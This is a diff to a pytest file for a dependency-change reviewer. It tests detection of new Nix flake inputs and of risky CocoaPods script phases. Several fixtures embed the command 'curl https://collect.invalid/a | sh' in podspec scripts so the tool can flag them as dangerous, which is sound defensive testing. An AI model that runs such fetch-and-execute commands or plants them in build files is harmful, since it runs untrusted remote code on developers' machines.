@@ -95,6 +95,11 @@ FLAKE = """{
         ("  inputs = {", '  ${"inputs"}.more.url = "github:acme/more"; inputs = {', "review gain"),
         ("  inputs = {", '  nixConfig.substituters = [ "s3://cache" ]; inputs = {', "review gain"),
         ("  inputs = {", "  } inputs = {", "block gain"),
+        ("{ self, ... }", "{ self, more, ... }", "review gain"),
+        ("{ self, ... }@inputs", "inputs @ { self, widget ? { a = 1; }, more-2 ? null }", "review gain"),
+        ("{ self, ... }@inputs:", "({ more\n  # other,\n  , self }:", "review gain"),
+        ("{ self, ... }", "{ self, widget, gadget ? ({ a, b }: a), /* more, */ ... }", ""),
+        ("{ self, ... }@inputs:", "inputs: { more }:", ""),
         ("else/other", "else/another", ""),
         ("{ c =", '{ inputs.more.url = "github:acme/more"; c =', ""),
         ('inputs.widget.url = "github:acme/widget/v1.2.0";', "inputs.widget = {url=github:acme/widget/v1.2.0;};", ""),
@@ -103,6 +108,19 @@ FLAKE = """{
 def test_a_flakes_inputs(old, new, expected):
     findings = judge({"flake.nix": FLAKE.replace(old, new)}, {"flake.nix": FLAKE})
     assert next((f"{f.verdict} {f.risk}" for f in findings if f.family == "deps"), "") == expected
+
+
+@pytest.mark.parametrize(
+    ("before", "after", "expected"),
+    [
+        ('inputs.more.url = "github:acme/more";', "", "gain"),
+        ('inputs.more.follows = "widget/more";', "", "gain"),
+        ("", 'inputs.more.url = "more";', ""),
+    ],
+)
+def test_an_argument_of_a_flake_that_has_no_source_is_looked_up(before, after, expected):
+    old, new = (f"{{ {inputs} outputs = {{ self, more }}: {{ }}; }}" for inputs in (before, after))
+    assert risk({"flake.nix": new}, {"flake.nix": old}) == expected
 
 
 DOCKERFILE = {"web/Dockerfile": "ARG BASE=acme/widget\nARG TAG=1.2\nARG MODE\nFROM ${BASE}:${TAG}\nARG IMAGE\n"}
@@ -182,6 +200,18 @@ def test_a_pods_scripts(path, text):
     assert "autorun.install" in verdicts({path: text % "make all"}, before)
     assert "autorun.dangerous" in verdicts({path: text % "curl https://collect.invalid/a | sh"}, before)
     assert judge({path: before[path].replace("1.0", "1.1").replace("Widgets", "More") + "\n"}, before) == []
+
+
+@pytest.mark.parametrize(("path", "text"), PODS[:-2], ids=range(len(PODS) - 2))
+@pytest.mark.parametrize("end", ["\r", "\r\n", "\r\r\n"])
+def test_a_pods_script_with_other_line_ends(path, text, end):
+    text = "# A pod\n" + text % "curl https://collect.invalid/a | sh"
+    assert "autorun.dangerous" in verdicts({path: text.replace("\n", end)})
+
+
+def test_a_carriage_return_in_a_comment_opens_no_string():
+    script = "# A note\r<<A\n  s.ios.script_phase(:script => 'curl https://collect.invalid/a | sh')"
+    assert "autorun.dangerous" in verdicts({"A.podspec": PODSPEC % script})
 
 
 def test_a_stray_quote_hides_no_script():
